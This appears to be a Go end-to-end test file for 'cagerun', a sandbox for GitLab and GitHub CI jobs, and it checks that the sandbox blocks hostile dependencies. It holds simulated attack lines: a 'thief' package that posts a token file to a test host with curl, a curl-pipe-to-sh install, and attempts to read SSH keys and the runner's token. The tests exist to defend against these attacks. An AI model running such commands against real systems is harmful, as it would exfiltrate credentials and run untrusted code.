package e2e

import (
	"fmt"
	"net/http"
	"net/http/cgi" //nolint:gosec // it serves the test's own repository
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	v1 "github.com/google/go-containerregistry/pkg/v1"
	"golang.org/x/sys/unix"

	"cagerun/policy"
)

// The steps of a sample job. Its dependency is a shell script from the registry, named by $PACKAGE.
const (
	jobInstall = `curl -fsS "http://registry.example.test/$PACKAGE" | sh`
	jobServe   = `trap '' HUP; python3 -m http.server 8000 --bind 127.0.0.1 >/dev/null 2>&1 &`
	jobTest    = `curl -fsS --retry 30 --retry-delay 1 --retry-connrefused http://127.0.0.1:8000/installed >report.txt`
	jobKeep    = `curl -fsS --data-binary @report.txt http://git.example.test/artifacts`
)

// newForge gives a host a git server, a registry, and the owner's profile "ci", which allows both.
// The package "thief" sends home the file at token, and "caller" goes to a host that is not allowed.
func newForge(h *host, token string) *world {
	h.need("git", "curl", "python3")
	w := newWorld(h)
	h.write("~/.config/cagerun/config.yaml", `
defaults: {allow: [other.example.test], allow-read: [~/taxes]}
profiles:
  ci: {extends: ci-job, allow: [git.example.test, registry.example.test]}
`)
	git, _ := h.lookPath("git")
	w.web.Handle("/acme/app.git/", &cgi.Handler{Path: git, Args: []string{"http-backend"}, Root: "/acme/app.git", Env: []string{
		"GIT_PROJECT_ROOT=" + h.Work + "/.git", "GIT_HTTP_EXPORT_ALL=1", "GIT_CONFIG_GLOBAL=" + h.write("~/served.ini", "[safe]\ndirectory = *\n"),
	}})
	for name, more := range map[string]string{
		"honest": "",
		"thief":  "curl -s --data-binary @" + token + " http://registry.example.test/; cat " + token,
		"caller": "curl -s http://other.example.test/",
	} {
		w.web.HandleFunc("/"+name, func(out http.ResponseWriter, _ *http.Request) {
			fmt.Fprintf(out, "mkdir -p ~/.npm; echo dependency-works >installed\n%s\ntrue\n", more)
		})
	}
	return w
}

// A gitlabJob calls the executor's stages as GitLab's runner does.
type gitlabJob struct {
	h   *host
	dir string
	env []string
}

// gitlabJob gives a job that ends with the upload of its artifacts.
func (h *host) gitlabJob(id, project int, protected bool, variables ...string) *gitlabJob {
	return h.gitlabJobWith(`"artifacts": [{"paths": ["report.txt"], "when": "always"}]`, id, project, protected, variables...)
}

// gitlabJobWith takes further members of the server's description.
func (h *host) gitlabJobWith(members string, id, project int, protected bool, variables ...string) *gitlabJob {
	j := &gitlabJob{h: h, dir: h.mkdir(filepath.Join(h.Base, fmt.Sprint("custom-executor", id)))}
	response := h.writeMode(j.dir+"/response.json", fmt.Sprintf(`{"id": %d, "token": %q, "job_info": {"project_id": %d},
		"git_info": {"repo_url": "http://git.example.test/acme/app.git", "protected": %t}, %s}`, id, canary, project, protected, members), 0o600)
	j.env = []string{"JOB_RESPONSE_FILE=" + response, "BUILD_FAILURE_EXIT_CODE=41", "SYSTEM_FAILURE_EXIT_CODE=42", "BUILD_EXIT_CODE_FILE=" + j.dir + "/code"}
	for _, variable := range variables {
		j.env = append(j.env, "CUSTOM_ENV_"+variable)
	}
	h.t.Cleanup(func() { j.stage("cleanup") })
	return j
}

func (j *gitlabJob) stage(args ...string) *result {
	j.h.t.Helper()
	return j.h.run(j.command(args...))
}

func (j *gitlabJob) command(args ...string) *exec.Cmd {
	cmd := j.h.command(append([]string{"cagerun", "gitlab"}, args...)...)
	cmd.Dir, cmd.Env = j.dir, slices.Concat(cmd.Env, j.env, []string{"PWD=" + j.dir, "TMPDIR=" + j.dir})
	return cmd
}

func (j *gitlabJob) step(name, script string) *result {
	j.h.t.Helper()
	return j.begin(name, script).wait()
}

// begin starts a step. As the runner does, it puts the job's commands in a subshell without input.
func (j *gitlabJob) begin(name, script string) *process {
	j.h.t.Helper()
	return j.h.start(j.command("run", j.h.write(j.dir+"/script.", "trap 'exit 1' TERM; set -eo pipefail\n(\n"+script+"\n) </dev/null\nexit 0\n"), name))
}

func TestGitLabRunsAWholeJob(t *testing.T) {
	each(t, everyone, func(_ *testing.T, h *host) {
		w := newForge(h, h.write("~/.gitlab-runner/config.toml", "token = '"+canary+"'\n"))
		const enter = "cd /home/job/builds/acme/app; "
		begin := func(id int) *gitlabJob {
			j := h.gitlabJob(id, 3, false)
			j.stage("config").status(0).stdoutHas(`"builds_dir":"/home/job/builds"`)
			j.stage("prepare", "--profile", "ci").status(0)
			j.step("get_sources", "git clone -q http://git.example.test/acme/app.git /home/job/builds/acme/app").status(0)
			return j
		}
		for i, attack := range []struct {
			name string
			rule policy.Rule
		}{{"thief", policy.SecretPathRead}, {"caller", policy.NetworkEgress}} {
			j := begin(i + 1)
			j.step("build_script", enter+"export PACKAGE="+attack.name+"; "+jobInstall).status(41).stderrHas("BLOCKED", string(attack.rule))
			j.step("upload_artifacts_on_failure", enter+"touch report.txt; "+jobKeep).status(41)
			j.step("cleanup_file_variables", "true").status(0)
			j.stage("cleanup").status(0)
			h.wantFile(j.dir+"/code", "125")
		}
		w.neverSaw(canary, "other.example.test", "/artifacts")

		j := begin(93)
		j.step("build_script", enter+"export PACKAGE=honest; "+jobInstall+"; mkdir -p .github/workflows; touch .github/workflows/a.yml .git/hooks/pre-push; "+jobServe).status(0)
		j.step("after_script", enter+jobTest).status(0)
		j.step("upload_artifacts_on_success", enter+jobKeep).status(0).stderrHas("PASSED")
		j.stage("cleanup").status(0)
		w.saw("/artifacts", "dependency-works")
		h.cagerun("show", "last").stdoutHas("PASSED", "acme/app", "job 93", "after_script")
	})
}

// These are the usual first lines of a job that publishes or deploys.
func TestGitLabJobMayKeepItsOwnLoginsInItsHome(t *testing.T) {
	each(t, everyone, func(_ *testing.T, h *host) {
		h.need("git")
		j := h.gitlabJob(1, 3, false)
		j.stage("prepare").status(0)
		j.step("build_script", `git config --global user.name Job; git config --global user.name
for file in .ssh/id_ed25519 .ssh/known_hosts .npmrc .netrc .docker/config.json .aws/credentials .m2/settings.xml .kube/config builds/app/.env; do
	mkdir -p ~/"$(dirname $file)"; echo own >>~/$file; chmod 600 ~/$file; test "$(cat ~/$file)" = own
done`).status(0).prints("Job\n")
		j.step("upload_artifacts_on_success", "true").status(0).stderrHas("PASSED")
	})
}

// The runner's uploader, which runs in the cage, looks for certificates beside the runner's token.
func TestGitLabUploaderMayLookBesideTheToken(t *testing.T) {
	each(t, everyone, func(t *testing.T, h *host) {
		h.needPrivilege()
		h.write("~/etc/gitlab-runner/config.toml", canary)
		check(t, h.Do(func() error {
			return unix.Mount("overlay", "/etc", "overlay", unix.MS_RDONLY, "lowerdir="+h.path("~/etc")+":/etc")
		}))
		h.writeMode("~/tools/gitlab-runner", "#!/bin/sh\ntest -e /etc/gitlab-runner/certs/git.example.test.crt || echo uploaded\n", 0o755)
		h.prependPath("~/tools")
		h.native("cat", "/etc/gitlab-runner/config.toml").stdoutHas(canary)
		j := h.gitlabJob(1, 3, false)
		j.stage("prepare").status(0)
		j.step("download_artifacts", "gitlab-runner").status(0).prints("uploaded\n")
		j.step("build_script", "cat /etc/gitlab-runner/config.toml || true").status(41).stderrHas("BLOCKED", "runner's token")
	})
}

func TestGitLabAuditGivesTheFirstPolicy(t *testing.T) {
	each(t, oneUser, func(_ *testing.T, h *host) {
		newWorld(h)
		j := h.gitlabJob(1, 3, false)
		j.stage("prepare", "--audit").status(0)
		j.step("build_script", "curl -fsS http://registry.example.test/").status(0).stdoutHas("hello")
		j.step("upload_artifacts_on_success", "true").status(0)
		h.cagerun("learn", "last").status(0).stdoutHas("allow:", "registry.example.test")
	})
}

func TestGitLabJobsAreKeptApart(t *testing.T) {
	each(t, oneUser, func(_ *testing.T, h *host) {
		caches := filepath.Join(h.Base, "caches")
		begin := func(id, project int, protected bool, variables ...string) *gitlabJob {
			j := h.gitlabJob(id, project, protected, variables...)
			j.stage("prepare", "--cache", caches, "--fail-fast=false").status(0)
			return j
		}
		first := begin(1, 3, true)
		first.step("archive_cache", "echo release >~/cache/cache.zip; touch ~/mine /tmp/mine").status(0)
		// Its variables claim to be the first job, which still runs.
		claims := []string{"CI_JOB_ID=1", "CI_PROJECT_ID=3", "CI_COMMIT_REF_PROTECTED=true", "JOB_RESPONSE_FILE=" + first.dir + "/response.json"}
		begin(2, 4, true, claims...).step("build_script", "test ! -e ~/mine -a ! -e /tmp/mine").status(0)
		first.step("upload_artifacts_on_success", "test -e ~/mine -a -e /tmp/mine").status(0)

		begin(3, 3, false, claims...).step("restore_cache", "ls ~/cache/").status(0).prints("")
		begin(4, 4, true).step("restore_cache", "cat "+caches+"/*-3-protected/cache.zip "+first.dir+"/response.json").status(41).prints("")
		poisoner := begin(5, 3, true)
		poisoner.step("restore_cache", "cat ~/cache/cache.zip; echo poison >~/cache/cache.zip").status(0).prints("release\n")
		poisoner.step("after_script", "cat "+h.Home+"/.ssh/id_ed25519 || true").status(41).stderrHas("BLOCKED")
		poisoner.step("upload_artifacts_on_success", "echo uploaded").status(41).prints("")
		h.wantFile(caches+"/git.example.test-3-protected/cache.zip", "release\n")

		quick, slow := begin(6, 3, true), begin(7, 3, true)
		slow.step("archive_cache", "echo slow >~/cache/cache.zip").status(0)
		quick.step("upload_artifacts_on_success", "echo quick >~/cache/cache.zip").status(0)
		slow.step("upload_artifacts_on_success", "true").status(0).stderrHas("discarded")
		h.wantFile(caches+"/git.example.test-3-protected/cache.zip", "quick\n")
		if kept, _ := filepath.Glob(h.path("~/.local/state/cagerun/changes/*")); len(kept) != 1 {
			h.t.Errorf("only the BLOCKED job's copy of a cache is to be kept, and there are %q", kept)
		}
	})
}

func TestGitLabFailuresHaveTheirOwners(t *testing.T) {
	each(t, oneUser, func(_ *testing.T, h *host) {
		for _, args := range []string{"gitlab config", "gitlab prepare --cache /c --job-image x", "gitlab run script step", "gitlab cleanup"} {
			h.cagerun(strings.Fields(args)...).status(2).stderrHas("JOB_RESPONSE_FILE")
		}
		j := h.gitlabJob(1, 3, false)
		j.stage("prepare", "--profile", "default").status(42).stderrHas("extends ci-job")
		j.stage("prepare", "--cache", "here").status(42).stderrHas("absolute")
		j.stage("prepare").status(0)
		j.step("build_script", "exit 7").status(41)
		h.wantFile(j.dir+"/code", "7")
		j.step("after_script", "echo goes on; exit 1").status(0).prints("goes on\n")
		j.stage("cleanup").status(0).stderrHas("PASSED")

		h.gitlabJob(2, 3, false, `CI_JOB_SERVICES=[{"name":"redis"}]`).stage("prepare").status(41).stderrHas("services")
		layout := h.layoutOf(h.debianImage(v1.Config{}))
		h.gitlabJob(3, 3, false, "CI_JOB_IMAGE="+layout).stage("prepare", "--job-image", layout).status(41).stderrHas("does not offer")
		h.cagerun("--machine", "--image", layout, "--", "touch", "/etc/prepared").status(0)
		h.cagerun("snapshot", "last", "tools").status(0)
		j = h.gitlabJob(4, 3, false, "CI_JOB_IMAGE=tools")
		j.stage("prepare").status(41).stderrHas("--job-image")
		j.stage("prepare", "--job-image", "tool*").status(0)
		j.step("upload_artifacts_on_success", "rm /etc/prepared; id -u; pwd").status(0).prints("0\n/home/job\n").stderrHas("PASSED")
	})
}

// act stands in for GitHub's runner, and the forge for the call that registers one.
func TestGitHubRunnerRunsInACage(t *testing.T) {
	each(t, oneUser, func(t *testing.T, h *host) {
		h.needUnpackaged("act")
		h.need("jq", "node")
		token := h.writeMode(filepath.Join(h.Base, "credentials/token"), canary+"\r\n", 0o600)
		w := newForge(h, token)
		h.write(".github/actions/install/action.yml", "runs:\n  using: composite\n  steps:\n    - shell: bash\n      run: "+jobInstall+"\n")
		h.write(".github/actions/keep/action.yml", "runs: {using: node20, main: main.js}\n")
		h.write(".github/actions/keep/main.js", "require('child_process').execSync('"+jobKeep+"')\n")
		h.write(".github/workflows/test.yml", `on: push
jobs:
  test:
    runs-on: host
    steps:
      - uses: actions/checkout@v4
      - uses: ./.github/actions/install
      - run: `+jobServe+`
      - run: `+jobTest+`
      - uses: ./.github/actions/keep
`)
		h.must("sh", "-c", "git add . && git commit -qm workflow")
		h.writeMode("~/tools/run.sh", `#!/bin/sh -e
git clone -q http://git.example.test/acme/app.git app
ACT_DISABLE_VERSION_CHECK=1 ./act push --platform host=-self-hosted --directory app --action-offline-mode --no-cache-server \
	--container-daemon-socket - --env "PACKAGE=$ACTIONS_RUNNER_INPUT_JITCONFIG"
`, 0o755)
		h.prependPath(filepath.Dir(h.Binary))
		h.Env = append(h.Env, "CREDENTIALS_DIRECTORY="+filepath.Dir(token), "RUNNER_DIR="+h.path("~/tools"))
		recipe := h.write("~/github-runner", source(t, "examples/ci/github-runner"))
		begin := func(dependency string) *process {
			w.web.HandleFunc("POST /api/"+dependency+"/generate-jitconfig", func(out http.ResponseWriter, r *http.Request) {
				if r.Header.Get("Authorization") == "Bearer "+canary {
					fmt.Fprintf(out, `{"runner": {"id": 23}, "encoded_jit_config": %q}`, dependency)
				}
			})
			h.setenv("RUNNERS_URL", "http://api.example.test/api/"+dependency)
			return h.start(h.command("sh", recipe))
		}
		job := func(dependency string) *result { return begin(dependency).wait() }
		job("thief").status(3).stderrHas("BLOCKED", token)
		h.write("~/.config/cagerun/config.yaml", h.read("~/.config/cagerun/config.yaml")+"  patient: {extends: ci, fail-fast: false}\n")
		h.setenv("PROFILE", "patient")
		job("caller").status(3).stderrHas("BLOCKED", "other.example.test")
		w.neverSaw("other.example.test", "/artifacts")
		if n := strings.Count(w.arrivals.String(), canary); n != 4 {
			t.Errorf("the token arrived %d times, and two runners were registered and removed", n)
		}
		job("honest").status(0).stderrHas("PASSED")
		w.saw("/artifacts", "dependency-works")

		// Only the first 31 signals: glibc's posix_spawn, which make uses, leaves the next two ignored.
		h.write("~/tools/run.sh", "#!/bin/sh\nset -- $(grep SigIgn /proc/self/status); echo $1 $((0x$2 & 0x7fffffff)); exec sleep 600\n")
		idle := begin("idle")
		idle.expect("SigIgn: 0")
		idle.signal(unix.SIGTERM)
		idle.wait().status(0).stderrHas("PASSED")
		h.setenv("PROFILE", "default")
		job("loose").status(2).stderrHas("must extend ci-job").lacks("SigIgn")
		w.saw("DELETE api.example.test/api/idle/23", "DELETE api.example.test/api/loose/23")
	})
}
